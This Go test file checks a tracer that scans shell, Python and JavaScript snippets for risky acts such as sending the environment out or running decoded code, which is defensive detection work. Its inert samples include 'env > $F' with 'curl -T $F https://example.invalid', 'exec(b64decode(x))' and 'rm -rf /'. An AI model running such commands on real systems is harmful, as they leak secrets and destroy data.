package flow

import (
	"slices"
	"strings"
	"testing"
)

// The samples in these tests are inert: they name only reserved hosts, and nothing runs them.

// A recorder is an Observer that keeps what it is told.
type recorder struct {
	acts    []Act
	offsets []int
	used    [Write + 1][]string
	gaveUp  bool
}

func (r *recorder) Act(offset int, act Act) {
	if !slices.Contains(r.acts, act) {
		r.acts = append(r.acts, act)
		r.offsets = append(r.offsets, offset)
	}
}

func (r *recorder) Uses(kind Capability, name string) {
	if !slices.Contains(r.used[kind], name) {
		r.used[kind] = append(r.used[kind], name)
	}
}

func (r *recorder) GaveUp(string) {
	r.gaveUp = true
}

// A language gives source to the right method of a tracer.
type language func(t *Tracer, src string)

func asShell(t *Tracer, src string)      { t.Shell(src, 0, false) }
func asGuess(t *Tracer, src string)      { t.Shell(src, 0, true) }
func asProse(t *Tracer, src string)      { t.Mention(src, 0, true) }
func asPython(t *Tracer, src string)     { t.Script(src, 0, true) }
func asJavaScript(t *Tracer, src string) { t.Script(src, 0, false) }

func trace(follow language, src string) *recorder {
	r := &recorder{}
	follow(New(r, len(src)), src)
	return r
}

// samples lists source by the last act that it leads to.
type samples map[Act][]string

// noAct is the key of the samples that do nothing worth reporting.
const noAct Act = "nothing"

func checkSamples(t *testing.T, follow language, all samples) {
	t.Helper()
	for want, sources := range all {
		for _, src := range sources {
			r := trace(follow, src)
			got := noAct
			if len(r.acts) > 0 {
				got = r.acts[len(r.acts)-1]
			}
			if got != want || r.gaveUp {
				t.Errorf("%q: got %v (gave up: %v), want %s", src, r.acts, r.gaveUp, want)
			}
		}
	}
}

func TestPiecesOfAFileShareVariablesAndFiles(t *testing.T) {
	r := &recorder{}
	tracer := New(r, 1000)
	tracer.Shell("F=/tmp/x\nenv > $F", 100, false)
	tracer.Shell("true\ncurl -T $F https://example.invalid", 200, false)
	tracer.Script("exec(b64decode(x))", 300, true)

	if want := []Act{SendsEnvironment, RunsDecoded}; !slices.Equal(r.acts, want) {
		t.Errorf("acts: got %v, want %v", r.acts, want)
	}
	if want := []int{205, 300}; !slices.Equal(r.offsets, want) {
		t.Errorf("offsets: got %v, want %v", r.offsets, want)
	}
}

func TestAFolderLastsForOnePiece(t *testing.T) {
	r := &recorder{}
	tracer := New(r, 1000)
	tracer.Shell("cd ~", 0, false)
	tracer.Shell("rm -rf *", 10, false)

	if len(r.acts) != 0 {
		t.Errorf("got %v, want no act", r.acts)
	}
}

func TestCodeInAStringIsReportedAtItsCommand(t *testing.T) {
	r := trace(asShell, "true\nsh -c 'true; true; rm -rf /'")
	if want := []int{5}; !slices.Equal(r.offsets, want) {
		t.Errorf("got %v, want %v", r.offsets, want)
	}
}

func TestCapabilities(t *testing.T) {
	tests := []struct {
		follow language
		src    string
		kind   Capability
		want   []string
	}{
		{asShell, `OUT=x; echo "$OUT $REMOTE $PWD $lower"`, Variable, []string{"REMOTE"}},
		{asShell, "cd x; sudo -u a timeout 5 ./bin/acme; command -v jq", Command, []string{"sudo", "acme"}},
		{asShell, `touch a ../b /dev/null "/opt/$1/c"`, Write, []string{"../b", "/opt/*/c"}},
		{asGuess, "git status\nnothing to commit", Command, []string{"git"}},
		{asGuess, "echo $REMOTE", Variable, nil},
		{asPython, "os.environ['A1']; os.getenv('B2')", Variable, []string{"A1", "B2"}},
		{asPython, "subprocess.run(['jq', '.'])", Command, []string{"jq"}},
		{asJavaScript, "const {A1} = process.env; process.env.B2", Variable, []string{"A1", "B2"}},
	}
	for _, test := range tests {
		got := trace(test.follow, test.src).used[test.kind]
		if !slices.Equal(got, test.want) {
			t.Errorf("%q: got %q, want %q", test.src, got, test.want)
		}
	}
}

func TestLimitsAreReported(t *testing.T) {
	tests := []struct {
		name   string
		follow language
		src    string
	}{
		{"nested substitutions", asShell, strings.Repeat("$(", 100_000)},
		{"a long statement", asShell, "echo " + strings.Repeat("x", 2*maxStatement)},
		{"nested strings", asShell, strings.Repeat("eval ", maxNesting+1) + "true"},
		{"code that multiplies", asShell, "X='" + strings.Repeat("eval $X;", 20) + "'; eval $X"},
		{"nested brackets", asPython, strings.Repeat("(", maxBrackets+1)},
	}
	for _, test := range tests {
		if !trace(test.follow, test.src).gaveUp {
			t.Errorf("%s: the tracer did not say that it gave up", test.name)
		}
	}
}
